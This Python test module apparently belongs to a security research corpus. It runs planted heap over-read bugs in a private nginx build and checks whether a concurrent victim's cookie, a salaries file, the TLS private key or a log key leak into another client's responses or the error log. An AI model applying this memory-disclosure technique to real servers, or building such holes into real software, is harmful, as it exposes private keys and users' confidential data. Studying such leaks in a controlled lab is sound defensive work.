"""Walk the planted over-reads through a worker's heap, and see which secrets come out."""

import re
import subprocess

from corpus.errors import StepError
from corpus.expect import expect_equal, expect_match
from corpus.workspace import Workspace
from examples.private_nginx.building import PLANTED
from examples.private_nginx.serving import SALARIES, Site, serving

KEYS = ("the TLS key", "the log's key")
CLIENT_DATA = ("a cookie", "a file")
COOKIE = "session=6f70656e20736573616d65"
MOST_STEPS = 256
"""Of 16 KiB. A walk ends sooner if it leaves the heap."""


def secrets_of(site: Site) -> dict[str, bytes]:
    command = ("openssl", "ec", "-in", site.folder / "key.pem", "-text", "-noout")
    text = subprocess.run(command, capture_output=True, text=True, check=True).stdout
    digits = re.sub(r"[\s:]", "", expect_match(r"priv:([\s\da-f:]+)pub:", text).group(1))
    values = (int(digits, 16).to_bytes(32, "little"), (site.folder / "log.key").read_bytes(), COOKIE.encode(), SALARIES)
    return dict(zip((*KEYS, *CLIENT_DATA), values, strict=True))


def leaked(workspace: Workspace, argument: str) -> list[str]:
    """What a second client, or a reader of the log with no key, learns."""
    with serving(workspace, PLANTED, workers=1) as (site, _master):
        victim = site.connect()
        victim.request("GET", "/salaries.txt", headers={"Cookie": COOKIE})
        expect_equal("the first client's file", victim.getresponse().read()[: len(SALARIES)], SALARIES)
        # Its next request is still arriving.
        victim.sock.sendall(f"GET /salaries.txt HTTP/1.1\r\nCookie: {COOKIE}\r\n".encode())
        replies: list[bytes] = []
        try:
            while len(replies) < MOST_STEPS:
                replies.append(site.get(f"/page.txt?{argument}")[1])
        except StepError:
            if not replies:
                raise
        victim.close()
        seen = b"".join(replies) + (site.folder / "error.log").read_bytes()
        return [name for name, secret in secrets_of(site).items() if secret in seen]
